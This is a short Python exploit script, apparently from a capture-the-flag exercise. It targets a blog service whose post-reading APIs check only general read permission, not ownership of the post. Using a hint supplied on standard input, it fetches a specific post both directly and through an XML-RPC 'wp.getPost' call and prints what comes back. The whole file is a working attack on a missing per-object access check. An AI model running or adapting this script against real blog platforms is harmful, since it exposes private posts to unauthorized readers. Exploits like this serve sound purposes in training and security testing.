"""Both APIs ask whether the user may read or edit posts at all, and not whether it may get this one."""

import json
import sys

from blog import Author

told = json.load(sys.stdin)
attacker, number = Author(told["host"], told["port"]), int(told["hint"].split()[1])
print(attacker.read(number, status=None).text)
print(attacker.send_calls(attacker.call("wp.getPost", number)))
